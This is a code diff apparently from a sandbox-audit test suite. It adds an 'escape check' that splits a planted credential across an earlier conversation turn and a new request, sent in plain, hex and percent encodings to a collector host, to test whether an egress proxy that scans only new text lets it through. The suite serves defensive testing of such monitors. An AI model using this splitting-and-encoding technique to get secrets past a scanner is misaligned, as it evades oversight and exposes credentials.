@@ -27,7 +27,7 @@ from tightbox.audits.lab.namespace import ALLOWED, COLLECTOR, FORBIDDEN
 from tightbox.audits.lab.resources import MADE_UP_VARIABLE
 from tightbox.audits.lab.witnesses import StreamWitness, http_reply
 from tightbox.audits.probe_script import Step
-from tightbox.audits.sabotage.proxy import NoEchoFilter, SwapAnywhere, SwapInAnyField
+from tightbox.audits.sabotage.proxy import NoEchoFilter, NoOverlap, SwapAnywhere, SwapInAnyField
 from tightbox.audits.verdict import Detection, Inconclusive, missing_alarm
 from tightbox.evidence.folders import ARTIFACTS_NAME, LOG_NAME, SUMMARY_NAME, key_folder
 from tightbox.evidence.keys import PRIVATE_KEY_NAME
@@ -211,6 +211,27 @@ def _split(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     host = ctx.collector()
     message = http(host, "PUT", headers={"Content-Encoding": "aws-chunked"}, body=chunks)
     yield _leak("aws-chunked", "in AWS's chunks", host, chunks, message)
+
+
+@escape_check(
+    "credentials.history",
+    "A credential that starts in a conversation's history and ends in its new part is blocked.",
+    Sabotage("what is new is scanned without the text before it", proxy_config=NoOverlap.like),
+    channels=("plain", "hex", "percent"),
+)
+def _across_the_join(ctx: CheckContext) -> Iterator[EscapeAttempt]:
+    # Short enough that neither half is a finding.
+    piece = ctx.plant().value[-14:].encode()
+    for name in ("plain", "hex", "percent"):
+        host, text = ctx.collector(), _TEXT.get(name, bytes)(piece).decode()
+        start, end = text[: len(text) // 2], text[len(text) // 2 :]
+        earlier = f'{{"text": "{f"a turn in {name} " * 900}{start}"}}'
+        turns = (
+            http(host, "POST", "/keep-alive", {"Connection": "keep-alive"}, earlier),
+            http(host, "POST", body=earlier + end),
+        )
+        how = f"as {name}, across the end of an earlier request,"
+        yield replace(_leak(name, how, host, f'{start}"}}{end}', *turns), may_connect=True)
 
 
 @escape_check(
